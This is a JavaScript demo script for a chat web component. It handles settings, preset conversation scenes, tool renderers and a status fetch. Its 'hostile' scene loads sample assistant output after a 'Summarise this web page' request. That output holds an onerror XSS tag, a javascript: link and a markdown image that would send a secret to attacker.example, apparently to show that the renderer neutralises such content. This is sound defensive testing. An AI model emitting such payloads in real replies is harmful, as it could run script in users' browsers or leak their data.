const chat = document.querySelector('wf-chat');
const byId = (id) => document.getElementById(id);

function speak(protocol) {
  byId('protocol').value = protocol;
  if ((chat.protocol ?? 'wf') === protocol) return;
  Object.assign(chat, { protocol, endpoint: protocol === 'channel' ? '/ws' : '/api/chat' });
  chat.clear();
}

const SETTINGS = {
  protocol: ({ value }) => speak(value),
  theme: ({ value }) => (document.documentElement.dataset.theme = value),
  accent: ({ value }) => chat.style.setProperty('--wf-accent', value),
  language: ({ value }) => Object.assign(chat, { lang: value, dir: value === 'ar' ? 'rtl' : 'ltr' }),
  save: ({ checked }) => {
    chat.storageKey = checked ? 'demo' : undefined;
    chat.resume = checked;
    sessionStorage.setItem('save', checked);
  },
  debug: ({ checked }) => (chat.debug = checked),
};
document.querySelector('form').addEventListener('input', ({ target }) => SETTINGS[target.id](target));
byId('save').checked = sessionStorage.getItem('save') === 'true';
SETTINGS.save(byId('save'));

const HOSTILE = `A model repeats what it reads. None of this runs, and nothing is fetched:

<img src="x" onerror="alert(1)"> [A link with a script](javascript:alert(1))

![An image that would carry a secret out](https://attacker.example/pixel.png?secret=1234)`;

/** What a button does beside sending its value. */
const SCENES = {
  queue: () => chat.send('Run the checks'),
  attach() {
    const note = { type: 'attachment', name: 'order.txt', mediaType: 'text/plain', text: '2 × Sencha\n1 × Teapot' };
    chat.controller.setDraft({ text: 'Paste or drop more files, then send.', attachments: [note] });
  },
  hostile() {
    speak('wf');
    chat.load([
      { role: 'user', content: 'Summarise this web page' },
      { role: 'assistant', content: HOSTILE },
    ]);
  },
  long() {
    speak('wf');
    const turn = (n) => [
      { role: 'user', content: `What is ${n} squared?` },
      { role: 'assistant', content: `${n} × ${n} = **${(n * n).toLocaleString('en')}**` },
    ];
    chat.load(Array.from({ length: 5000 }, (_, index) => turn(index + 1)).flat());
  },
  commands: () => chat.controller.setDraft({ text: '/' }),
};

byId('prompts').addEventListener('click', ({ target }) => {
  if (!target.matches('button')) return;
  chat.scrollIntoView({ block: 'nearest' });
  if (target.dataset.protocol) speak(target.dataset.protocol);
  // A new conversation, or the prompt would queue behind a reply or an approval.
  chat.controller.open({});
  if (target.value) chat.send(target.value);
  SCENES[target.id]?.();
});

chat.toolRenderers = {
  list_files(container, call) {
    const list = Object.assign(document.createElement('div'), { className: 'files' });
    const chip = (textContent) => Object.assign(document.createElement('span'), { textContent });
    const update = ({ output }) => list.replaceChildren(...(output?.files ?? []).map(chip));
    container.append(list);
    update(call);
    return { update };
  },
};

chat.commands = [
  {
    name: 'search',
    description: 'Search the project',
    run: (words) => chat.send(`Search the project for ${words || 'the tax rate'}`),
  },
];

const { provider, model, examples } = await (await fetch('/api/status')).json();
byId('model').textContent =
  provider === 'scripted'
    ? 'The model here is scripted; its tools do real work in a temporary folder. For a real one, set OPENAI_BASE_URL, OPENAI_API_KEY and OPENAI_MODEL.'
    : `The model is ${model}. Its tools work in a temporary folder.`;
byId('examples').hidden = examples;
byId('built-examples').hidden = !examples;
